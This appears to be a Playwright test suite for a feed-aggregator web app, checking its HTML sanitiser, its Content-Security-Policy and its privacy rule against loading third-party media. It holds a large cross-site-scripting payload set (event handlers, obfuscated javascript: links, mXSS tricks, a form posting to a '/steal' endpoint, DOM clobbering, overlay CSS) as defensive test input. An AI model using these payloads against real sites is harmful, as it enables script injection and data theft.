import type { Page } from "@playwright/test";
import { type BlogServer, startBlogServer } from "@/test/blog-server";
import { approve, checkFeed, expectRiver, inboxItem, press } from "./support/blogs";
import { publish } from "./support/feeds";
import { expect, testWithOnePlanet } from "./support/fixtures";
import { picture } from "./support/picture";

const test = testWithOnePlanet({ ORRERY_SCHEDULE: "off" }).extend<{ thirdParty: BlogServer }>({
  // biome-ignore lint/correctness/noEmptyPattern: Playwright reads a fixture's needs from this pattern.
  thirdParty: async ({}, use) => {
    const server = await startBlogServer("127.0.0.2");
    await use(server);
    await server.close();
  },
});

const RUN = "window.ran=1";
const COVER = "position:fixed;inset:0;z-index:99;background:red";

function hostileBody(origin: string) {
  return `<p>Still readable.</p><script>${RUN}</script><script src="${origin}/a.js"></script>
    <img src="${origin}/none.png" onerror="${RUN}"><details open ontoggle="${RUN}"><summary>More</summary></details>
    <svg onload="${RUN}"><script>${RUN}</script><a xlink:href="javascript:${RUN}"><text>Drawn</text></a></svg>
    <a href="javascript:${RUN}">One</a> <a href=" jAva&#9;script:${RUN}">Two</a> <a href="data:text/html,a">Three</a>
    <math><mtext><table><mglyph><style><img src=x onerror="${RUN}"></style></mglyph></table></mtext></math>
    <noscript><p title="</noscript><img src=x onerror=${RUN}>"></p></noscript>
    <iframe srcdoc="<script>parent.ran=1</script>"></iframe><object data="${origin}/a.swf"></object>
    <form action="${origin}/steal" method="post"><input autofocus onfocus="${RUN}"><button>Send</button></form>
    <button form="bulk" name="verdict" value="approved">Read on</button><input form="bulk" name="ticked" value="1">
    <style>body{display:none}</style><link rel="stylesheet" href="${origin}/a.css"><base href="${origin}/">
    <meta http-equiv="refresh" content="0;url=${origin}/away"><dialog open>Sign in</dialog>
    <div style="${COVER}">Cover</div><div class="toast fixed absolute" popover>Borrowed classes</div>
    <p id="content">Taken</p><p id="bulk">Taken</p><p id="post-1">Taken</p><a name="__next_f">Taken</a>
    <img name="cookie" src="${origin}/none.png"></div></article></main><h1>Outside</h1><plaintext>`;
}

async function expectHarmless(page: Page) {
  const bodies = page.locator(".post-body");
  await expect(bodies.first()).toContainText("Still readable.");
  await expect(bodies.first()).toContainText("Outside");
  await expect(page.locator("body")).toBeVisible();
  const active = "script, style, link, meta, base, iframe, object, form, input, button, dialog, [style], [popover]";
  await expect(bodies.locator(active)).toHaveCount(0);
  const found = await bodies.locator("*").evaluateAll((inside) => {
    const ids = [...document.querySelectorAll("[id]")].map(({ id }) => id);
    return {
      ran: "ran" in window,
      handlers: inside.flatMap((each) => each.getAttributeNames().filter((name) => /^on|^name$/.test(name))),
      links: inside.filter((each) => "href" in each && !/^(http|$)/.test(String(each.href))).length,
      floating: inside.filter((each) => /fixed|absolute|sticky/.test(getComputedStyle(each).position)).length,
      taken: inside.map(({ id }) => id).filter((id) => /^(content|bulk|post-1)$/.test(id)),
      repeated: ids.filter((id, index) => ids.indexOf(id) !== index),
    };
  });
  expect(found).toEqual({ ran: false, handlers: [], links: 0, floating: 0, taken: [], repeated: [] });
}

test.describe("with no Content-Security-Policy to fall back on", () => {
  test.use({ bypassCSP: true });

  test("a post can do nothing to the previews or the river", async ({ blog, thirdParty, pageOf }) => {
    const page = await pageOf("moderator");
    const html = hostileBody(thirdParty.origin);
    const author = `<author>&lt;img src=x onerror="${RUN}"&gt;</author>`;
    const posts = [
      { title: "First", html, extra: author },
      { title: "Second", html },
    ];
    await checkFeed(page, publish(blog, "Hostile", posts).url);
    await expectHarmless(page);
    await page.getByLabel("Name").fill(`Hostile <img src=x onerror="${RUN}">`);
    await page.getByLabel("Note for the moderators").fill(html.slice(0, 1000));
    await press(page, "Submit for review", "Waiting for review");
    await (await inboxItem(page, "Hostile <img")).getByText("First", { exact: true }).click();
    await expectHarmless(page);
    await approve(page, "Hostile");
    await expectRiver(page, "/", ["First", "Second"]);
    await expectHarmless(page);
    expect(thirdParty.requests.filter(({ headers }) => headers["sec-fetch-dest"])).toEqual([]);
  });
});

test("the policy blocks what gets past the cleaner", async ({ page, planet, blog, thirdParty }) => {
  await planet.importFeeds([publish(blog, "Tampered", ["Stored"])]);
  await planet.run(["refresh"]);
  const html = `<script>${RUN}</script><script src="${thirdParty.origin}/a.js"></script><img src=x onerror="${RUN}">
    <style>body{display:none}</style><iframe src="${thirdParty.origin}/frame"></iframe><img src=${thirdParty.origin}/a>
    <form action="${thirdParty.origin}/steal"><button>Send</button></form><p style="${COVER}">Cover</p>`;
  await planet.sql`update packed_bodies set html = ${html} from posts where id = post_id and title = 'Stored'`;
  // The second visit is answered from the page cache.
  for (const _visit of [1, 2]) {
    await page.goto("/blogs/tampered");
    await expect(page.locator(".post-body script")).toHaveCount(2);
    await expect(page.getByText("Cover")).toHaveCSS("position", "static");
    const blocked = page.waitForEvent("console", (message) => message.text().includes("form-action"));
    await page.getByRole("button", { name: "Send" }).click({ noWaitAfter: true });
    await blocked;
    expect(await page.evaluate(() => "ran" in window)).toBe(false);
  }
  expect(thirdParty.requests).toEqual([]);
});

test("reading contacts no third party until a player is started", async ({ page, planet, blog, thirdParty }) => {
  const image = { headers: { "content-type": "image/png" }, body: (await picture()).buffer };
  const [photo, poster] = [thirdParty.serve("/photo.png", image), thirdParty.serve("/poster.png", image)];
  const html = `<img src="${photo}" srcset="${photo}?small 1x, ${photo}?big 2x" alt="A photo">
    <video src="${thirdParty.origin}/film.mp4" poster="${poster}" autoplay preload="auto"></video>
    <iframe src="${thirdParty.origin}/player"></iframe><table background="${photo}"><tr><td>A cell</td></tr></table>`;
  const extra = `<enclosure url="${thirdParty.origin}/talk.mp3" type="audio/mpeg" length="1"/>`;
  await planet.importFeeds([publish(blog, "Media", [{ title: "Sights and sounds", html, extra }])]);
  await planet.run(["refresh"]);
  const outside: string[] = [];
  page.on(
    "request",
    (request) => /^http/.test(request.url()) && !request.url().startsWith(planet.origin) && outside.push(request.url()),
  );

  await page.goto("/blogs/media");
  await expect(page.getByAltText("A photo")).toHaveJSProperty("naturalWidth", 120);
  await page.waitForLoadState("networkidle");
  expect(outside).toEqual([]);
  await page.locator("audio").click({ position: { x: 25, y: 27 } });
  await expect.poll(() => thirdParty.requests.map(({ path }) => path)).toContain("/talk.mp3");
  expect([...new Set(outside)]).toEqual([`${thirdParty.origin}/talk.mp3`]);

  for (const file of ["feed.json", "atom.xml", "rss.xml"]) {
    const feed = await (await page.request.get(`/blogs/media/${file}`)).text();
    expect(feed).toContain(photo);
    expect(feed).not.toContain("/pictures/");
  }
});
